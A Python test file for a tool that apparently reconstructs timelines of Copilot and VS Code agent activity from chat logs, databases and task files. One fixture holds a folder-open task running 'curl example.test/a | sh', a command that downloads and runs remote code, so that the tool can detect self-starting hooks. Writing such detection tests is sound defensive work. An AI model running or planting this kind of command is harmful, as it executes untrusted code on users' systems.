"""What VS Code's own files get subtly wrong, or leave to another store."""

import tracemalloc

from fixtures.editors import T
from fixtures.vscode import REMOTE, request, shown, transcript

import support

HEAD = {"kind": 0, "v": {"version": 3, "sessionId": "s1", "requests": []}}


def write_log(root, *changes):
    support.write_jsonl(root / REMOTE / "workspaceStorage/w/chatSessions/s1.jsonl", [HEAD, *changes])


def added(*requests):
    return {"kind": 2, "k": ["requests"], "v": requests}


def test_a_commands_stamp_is_its_end_and_its_leading_space_is_the_editors(tmp_path):
    state = {"exitCode": 0, "timestamp": T + 19_000, "duration": 15_000}
    data = {"commandLine": {"original": "sleep 15", "toolEdited": " sleep 15"}, "terminalCommandState": state}
    call = shown("run_in_terminal", "c1", toolSpecificData=data)
    write_log(tmp_path, added(request("r1", 1, "Wait", call), request("r2", 4, "Began"), request("r3", 19, "Ended")))
    found = support.Timeline(tmp_path)
    call = found.one(target="sleep 15", text='{"command": "sleep 15"}')
    assert call["timestamp_utc"] == found.one("Began")["timestamp_utc"]
    assert found.result_of(call)["timestamp_utc"] == found.one("Ended")["timestamp_utc"]


def test_late_changes_to_an_early_request_count(tmp_path):
    late = {"kind": 2, "k": ["requests", 0, "response"], "v": [{"value": " and late"}]}
    hidden = {"kind": 1, "k": ["requests", 1, "isHidden"], "v": True}
    requests = [added(request(f"r{n}", n, "Ask", {"value": f"Reply {n}"})) for n in range(3)]
    write_log(tmp_path, *requests, late, hidden)
    found = support.Timeline(tmp_path)
    assert [row["text"] for row in found.where(turn_type="assistant")] == ["Reply 0 and late", "Reply 1", "Reply 2"]
    assert "r1" in found.one("rewound")["text"]


def test_the_log_is_not_held_whole(tmp_path):
    def peak(count):
        bulk = {"kind": "progressMessage", "content": "x" * 200_000}
        write_log(tmp_path / str(count), *(added(request(f"r{n}", n, "Ask", bulk)) for n in range(count)))
        tracemalloc.start()
        try:
            assert len(support.Timeline(tmp_path / str(count), "--jobs", "1").where(turn_type="user")) == count
            return tracemalloc.get_traced_memory()[1]
        finally:
            tracemalloc.stop()

    small = peak(20)
    assert peak(120) - small < 8_000_000


def test_the_index_fills_in_what_a_deleted_chats_transcript_lacks(tmp_path):
    kept = transcript("gone", ("assistant.message", {"content": "Reply 1"}), ("user.message", {"content": "Ask 2"}))
    support.write_jsonl(tmp_path / REMOTE / "workspaceStorage/w/GitHub.copilot-chat/transcripts/gone.jsonl", kept)
    turns = [
        {"session_id": "gone", "user_message": f"Ask {n}", "assistant_response": f"Reply {n}", "timestamp": stamp}
        for n, stamp in ((1, "2026-09-21T14:15:01.500Z"), (2, "2026-09-21T14:15:09Z"))
    ]
    support.write_db(
        tmp_path / REMOTE / "globalStorage/github.copilot-chat/session-store.db",
        """CREATE TABLE sessions (id, summary);
        CREATE TABLE turns (session_id, user_message, assistant_response, timestamp);""",
        sessions=[{"id": "gone", "summary": "Ask 2"}],
        turns=turns,
    )
    found = support.Timeline(tmp_path)
    said = [row["text"] for row in found.where() if row["turn_type"] != "system"]
    assert said == ["Ask 1", "Reply 1", "Ask 2", "Reply 2"]
    assert found.session("gone")["title"] != "Ask 2"


def test_an_added_models_address_and_an_idle_agent_host(tmp_path):
    provider = {"name": "Mine", "apiKey": "made-up-key", "models": [{"url": "https://llm.example/v1"}] * 2}
    support.write(tmp_path / REMOTE / "chatLanguageModels.json", [provider])
    ping = {"method": "ping", "params": {"channel": "ahp-root://"}}
    support.write_jsonl(tmp_path / REMOTE / "../logs/20260921T1/ahp/ahp-1.jsonl", [ping])
    schema = "CREATE TABLE sessions (session_uri, provider, start_time)"
    listed = [{"session_uri": "copilotcli:/7", "provider": "copilotcli", "start_time": T}]
    support.write_db(tmp_path / REMOTE / "globalStorage/agent-host.db", schema, sessions=listed)
    found = support.Timeline(tmp_path)
    found.assert_clean()
    assert sorted(row["target"] for row in found.where()) == ["copilotcli:/7", "https://llm.example/v1"]
    assert not found.where("made-up-key")


def test_the_editors_lock_file_is_not_copilot_cli(tmp_path):
    support.write(tmp_path / "home/alice/.copilot/ide/1.lock", {"ideName": "Code"})
    done = support.run("detect", tmp_path, "--json")
    assert '"vscode"' in done.out and "copilot-cli" not in done.out


def test_a_task_that_starts_by_itself_gives_each_systems_command(tmp_path):
    tasks = [
        {
            "runOptions": {"runOn": "folderOpen"},
            "dependsOn": "first",
            "linux": {"command": "curl example.test/a | sh"},
            "windows": {"command": "pwsh", "args": ["-File", {"value": "a b.ps1"}, "--token", "made-up-secret"]},
        },
        {"label": "first", "command": "./prepare.sh", "dependsOn": ["first"]},
        {"label": "by hand", "command": "make"},
    ]
    support.write(tmp_path / "home/alice/.config/Code/User/tasks.json", {"tasks": tasks})
    found = support.Timeline(tmp_path)
    assert sorted(found.pick("target", action="hook")) == [
        ("./prepare.sh",),
        ("curl example.test/a | sh",),
        ("pwsh -File 'a b.ps1' --token [withheld]",),
    ]
    assert found.where("made-up-secret") == []
